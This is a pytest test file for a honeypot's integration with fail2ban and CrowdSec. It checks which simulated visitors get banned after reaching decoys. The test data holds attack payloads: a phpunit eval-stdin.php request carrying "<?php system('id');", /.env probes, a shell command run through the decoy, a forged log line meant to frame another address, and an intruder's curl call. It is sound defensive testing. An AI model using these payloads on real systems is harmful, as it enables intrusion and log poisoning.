"""Whom the real fail2ban and CrowdSec ban, of visitors who have all reached a real decoy."""

import contextlib
import time
from pathlib import Path
from types import SimpleNamespace

import pytest

from harness.blockers import crowdsec, fail2ban
from harness.browser import chromium
from harness.host import wait_for
from harness.intruder import SHELL, Intruder
from harness.network import ip, new_network
from harness.site import SERVERS, Site
from harness.story import story
from harness.team import tell_controller

SERVER, SERVER6 = "198.19.0.1", "2001:db8:1::1"
LISTED_PROXY, TRUSTED_PROXY = "198.18.200.1", "198.18.200.2"
RUN = "echo Content-Type: text/plain; echo; id"
FRAMED = "198.18.66.6"


@pytest.fixture(scope="module")
def host(tmp_path_factory):
    folder = tmp_path_factory.mktemp("block")
    log = folder / "events.jsonl"
    settings = f"""
        decoys = {{ warm = 2, lease = "2s" }}
        admission.shared_proxies = ["{LISTED_PROXY}"]
        [[output]]
        type = "file"
        path = "{log}"
    """
    trust = f"RemoteIPHeader X-Forwarded-For\nRemoteIPInternalProxy {LISTED_PROXY} {TRUSTED_PROXY}"
    with contextlib.ExitStack() as stack:
        stack.enter_context(new_network())
        ip(f"address add {SERVER}/32 dev lo", "route add local 198.18.0.0/16 dev lo")
        # Visitors have routes and no addresses, since fail2ban passes over an interface's own.
        ip(f"address add {SERVER6}/128 dev lo", "route add local 2001:db8::/64 dev lo")
        Path("/proc/sys/net/ipv6/ip_nonlocal_bind").write_text("1")
        addresses = [f"--address={each}" for each in ("127.0.0.1", SERVER, SERVER6)]
        site = Site("apache", *addresses, "--settings", settings, "--include", trust, lend=True)
        stack.enter_context(site)
        running = SimpleNamespace(
            site=site,
            log=log,
            sentinels=(f"198.18.100.{number}" for number in range(1, 255)),
            usual=[
                stack.enter_context(fail2ban(folder / "fail2ban", log)),
                stack.enter_context(crowdsec(folder / "crowdsec", log)),
            ],
            aggressive=stack.enter_context(fail2ban(folder / "aggressive", log, "aggressive")),
        )
        yield running


def run_in_decoy(site, source, *headers, address=SERVER, prepare=lambda connection: None):
    site.await_warm()
    with site.connect(address=address, source=source) as connection:
        prepare(connection)
        assert b"www-data" in connection.request(SHELL, RUN, headers).body


def settle(host):
    """Returns all who are banned, by default and at most, once each blocker has read to the present.
    That it has shows in its ban of one more intruder."""
    host.site.await_idle()
    sentinel = next(host.sentinels)
    run_in_decoy(host.site, sentinel)
    for banned in (*host.usual, host.aggressive):
        wait_for(lambda banned=banned: sentinel in banned(), "the last intruder's ban")
    usual = [{each for each in banned() if ".100." not in each} for banned in host.usual]
    assert usual[0] == usual[1]
    return usual[0], {each for each in host.aggressive() if ".100." not in each}


def test_no_proxy_no_test_and_no_browser_is_banned(host):
    site = host.site
    run_in_decoy(site, "198.18.1.1", "Via: 1.1 an-unknown-proxy", "X-Forwarded-For: 198.18.1.2")
    run_in_decoy(site, LISTED_PROXY)
    # The server trusts this one, but may well trust everyone.
    run_in_decoy(site, TRUSTED_PROXY, "X-Forwarded-For: 198.18.1.3")
    run_in_decoy(site, LISTED_PROXY, "X-Forwarded-For: 198.18.1.4", "Origin: null")
    run_in_decoy(site, "198.18.1.5", "Accept-Language: en")

    def mark_as_test(connection):
        tell_controller(site, f"/tests?source={connection.address}:{connection.port}")

    run_in_decoy(site, "198.18.1.6", prepare=mark_as_test)
    wait_for(lambda: len(site.incidents("--severity=interaction")) == 6, "six interactions")

    # A CDN may have taken out all that would show a browser's GET.
    site.await_warm()
    with site.connect(address=SERVER, source=LISTED_PROXY) as proxy:
        assert proxy.request("GET /.env", headers=["X-Forwarded-For: 198.18.1.7"]).status == 200
    assert settle(host) == (set(), set())


def test_a_hostile_page_gets_no_browser_banned(host):
    own, target = (
        f"http://{name}.example:{host.site.summary['http_port']}" for name in ("hostile", "shop")
    )
    php = "/vendor/phpunit/phpunit/src/Util/PHP/eval-stdin.php"
    page = f"""<meta name="referrer" content="no-referrer"><img src="{target}/.env">
        <script>fetch("{target}{php}", {{method: "POST", mode: "no-cors", body: "<?php system('id');"}})</script>"""
    (host.site.dir / "www/hostile.html").write_text(page)
    # The browser then has an address that is not the host's own, which fail2ban would pass over.
    ip("address add 198.18.2.1/32 dev lo")
    ip(f"route replace local {SERVER} dev lo src 198.18.2.1 table local")
    host.site.await_warm()
    chromium(f"{own}/hostile.html", "--dump-dom", f"--host-resolver-rules=MAP *.example {SERVER}")
    wait_for(lambda: host.site.incidents("--source=198.18.2.1", "--severity=interaction"), "its id")
    assert settle(host) == (set(), set())


def test_a_browsers_request_does_not_turn_a_probe_into_a_ban(host):
    with host.site.connect(address=SERVER, source="198.18.3.1") as connection:
        host.site.enter_decoy(connection)
        run_in_decoy(host.site, "198.18.3.1", "Origin: null")
    assert story(host.site, connection)["severity"] == "interaction"
    assert settle(host) == (set(), {"198.18.3.1"})


def test_an_intruder_is_banned_once_the_visit_has_ended_and_can_frame_nobody(host):
    site = host.site
    forged = (
        f'"}},"client":{{"ip":"{FRAMED}"}},"event":{{"action":"end",}},"severity":"interaction",'
    )
    with Intruder(site, address=SERVER, source="198.18.4.1") as intruder:
        intruder.run(f"/bin/echo '{forged}'; curl -s http://{FRAMED}/")
        wait_for(lambda: "198.18.4.1" in host.aggressive(), "the aggressive jail")
        wait_for(lambda: b'"action":"sent"' in host.log.read_bytes(), "the download")
        # Each looks at the file at least once a second.
        time.sleep(2)
        assert not any("198.18.4.1" in banned() for banned in host.usual)
    run_in_decoy(site, "2001:db8::7", address=SERVER6)
    # The proxy's connection has carried another user's cookie.
    with site.connect(address=SERVER, source=LISTED_PROXY) as proxy:
        proxy.request("GET /", headers=["X-Forwarded-For: 198.18.4.9", "Cookie: a=1"])
        site.await_warm()
        assert b"www-data" in proxy.request(SHELL, RUN, ["X-Forwarded-For: 198.18.4.2"]).body
    with site.connect(address=SERVER, source="198.18.4.3") as scanner:
        site.enter_decoy(scanner)

    usual, aggressive = settle(host)
    assert usual == {"198.18.4.1", "198.18.4.2", "2001:db8::7"}
    assert aggressive - {"198.18.3.1"} == usual | {"198.18.4.3"}


@pytest.mark.parametrize("mode", ["observe", "decoy"])
@pytest.mark.parametrize("server", SERVERS)
def test_no_flaw_is_met_too_early_to_know_a_proxy(server, mode):
    with Site(server, f"--settings=mode = '{mode}'\ndecoys.warm = 2") as site:
        for patch in site.patches.values():
            with site.connect() as connection:
                connection.probe(patch["probes"][0], ["Via: 1.1 a-proxy"])
            assert "blockable" not in site.incident(connection), patch["id"]
        with site.connect() as connection:
            connection.probe(site.exploit)
        assert site.incident(connection)["blockable"]
